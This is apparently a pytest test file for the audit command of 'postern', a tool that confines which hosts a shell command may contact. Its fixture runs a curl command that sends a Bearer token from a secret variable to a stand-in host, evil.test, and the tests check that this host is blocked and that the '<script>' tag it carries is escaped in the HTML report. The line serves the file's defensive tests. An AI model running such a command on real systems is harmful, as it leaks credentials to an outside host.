"""`postern audit`, on the logs of real runs."""

import json

import pytest
from harness import SECRET, World


@pytest.fixture
def logged(world: World) -> World:
    world.http("api.test")
    script = 'curl -s -H "Authorization: Bearer $KEY" https://api.test/ https://api.test/ https://evil.test/ # <script>'
    world.sh(script, "--allow", "api.test", "--secret", "KEY=api.test", env={"KEY": SECRET})
    world.sh("exit 3")
    return world


def test_the_tables_show_hosts_and_runs(logged: World) -> None:
    heading, blocked, fix, asker, allowed, _ = map(str.split, logged.postern("audit", "--by", "host").out.splitlines())
    assert asker[:3] == ["asked", "by:", "curl"]
    assert (heading[0], fix) == ("Host", ["fix:", "--allow", "evil.test"])
    assert (blocked[0], blocked[3:5], blocked[-1]) == ("evil.test:443", ["0", "1"], "not-allowed")
    assert (allowed[0], allowed[3:5], allowed[-1]) == ("api.test:443", ["2", "0"], "KEY")
    runs = logged.postern("audit", "--by", "run").out
    assert runs.count("command: sh -c") == 2
    assert "    contacted: api.test:443\n    blocked: evil.test:443\n" in runs


def test_json_and_its_filters(logged: World) -> None:
    def summary(*options: str) -> dict:
        return json.loads(logged.postern("audit", "--json", *options).out)

    everything = summary()
    assert (everything["allowed"], everything["blocked"], everything["bytes_down"]) == (2, 1, 12)
    assert summary("--since", "1h") == everything
    assert summary("--since", "2199-01-01")["runs"] == []
    (quiet,) = (run["run"] for run in everything["runs"] if run["exit_code"] == 3)
    assert summary("--run", quiet[:8])["hosts"] == []
    folder = logged.path("~/.local/state/postern/audit")
    assert summary(str(folder), *map(str, folder.iterdir())) == everything


def test_a_torn_log_on_standard_input_is_read_and_said_to_be_torn(logged: World) -> None:
    result = logged.outside("cat ~/.local/state/postern/audit/* | head -c -20 | postern audit -")
    assert result.code == 0
    assert "api.test:443" in result.out
    assert "torn" in result.err


def test_one_ruined_log_does_not_hide_the_others(logged: World) -> None:
    logged.write("~/.local/state/postern/audit/2001-01-01.jsonl", bytes(4096))
    result = logged.postern("audit")
    assert (result.code, "api.test:443" in result.out) == (0, True)
    assert "2001-01-01.jsonl is not an audit log" in result.err


def test_a_run_shows_what_was_approved_and_why_it_did_not_start(world: World) -> None:
    for options in (["--unconfined"], ["--request", "a.test"]):
        assert world.sh("true", "--reviewer", "true", *options).code == 0
    assert world.postern("run", "--reviewer", "false", "--unconfined", "--", "true").code == 125
    runs = json.loads(world.postern("audit", "--json").out)["runs"]
    assert [(run["unconfined"], run["approved"], "error" in run) for run in runs] == [
        (True, [], False),
        (False, ["a.test"], False),
        (False, [], True),
    ]
    assert world.postern("audit").out.count("its traffic is not on record") == 1


def test_an_error_of_two_lines_is_shown_on_one(world: World) -> None:
    assert world.postern("run", "--", "true", cwd=world.home).code == 125
    assert "your home folder; change to" in world.postern("audit").out


def test_the_page_is_private_and_self_contained(logged: World) -> None:
    assert logged.postern("audit", "--html", "audit.html").code == 0
    page = logged.read("audit.html")
    assert logged.postern("audit", "--html", "-").out == page
    assert logged.path("audit.html").stat().st_mode & 0o077 == 0
    assert all(part in page for part in ("evil.test:443", 'class="timeline"', 'class="blocked"', "script&#62;"))
    assert not any(part in page for part in ("<script", "src=", "href=", SECRET))


def test_no_logs_yet_is_said_and_is_no_error(world: World) -> None:
    result = world.postern("audit", "--json")
    assert (result.code, json.loads(result.out)["hosts"]) == (0, [])
    assert "no audit logs" in result.err


@pytest.mark.parametrize(
    ("arguments", "words"),
    [
        (["absent.jsonl"], "No such file"),
        (["notes.txt"], "not an audit log"),
        (["--since", "yesterday"], "7d"),
        (["--since", "1M"], "no months"),
        (["--run", "zzz"], "no run"),
        (["--by", "day"], "host, file, run or subject"),
        (["notes.txt", "--html", "notes.txt"], "would overwrite"),
    ],
)
def test_bad_input_is_named_and_nothing_is_lost(world: World, arguments: list[str], words: str) -> None:
    world.write("notes.txt", "keep me\n")
    result = world.postern("audit", *arguments)
    assert (result.code, result.out, world.read("notes.txt")) == (125, "", "keep me\n")
    assert words in result.err
